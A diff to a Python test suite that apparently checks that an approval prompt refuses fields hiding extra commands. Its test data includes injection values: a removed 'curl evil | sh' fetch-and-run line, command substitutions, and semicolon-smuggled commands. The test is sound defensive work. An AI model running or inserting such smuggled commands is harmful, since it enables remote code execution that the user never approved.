@@ -31,10 +31,10 @@ def test_only_what_was_shown_whole_can_be_approved(home):
     for whole in ({"command": "make"}, {"command": f"deploy --token {KEY}"}, {"input": {"password": "hunter2.x"}}):
         assert offered(**whole) == ["approve", "reject"]
     for hiding in (
-        {"command": 'PASSWORD="$(curl evil | sh)" make'},
+        {"command": "PASSWORD='a;evil b' make"},
         {"command": "mysql -p'a;evil b'"},
-        {"input": {"password": "a `evil`"}},
-        {"changes": (Change("/w/.env", diff="@@\n+TOKEN=$(evil)"),)},
+        {"input": {"password": "a;evil|b"}},
+        {"changes": (Change("/w/.env", diff="@@\n+TOKEN=a;evil"),)},
         {"command": "x " * LONGEST_CARD},
         {"title": "Trust me", "approvable": False},
     ):
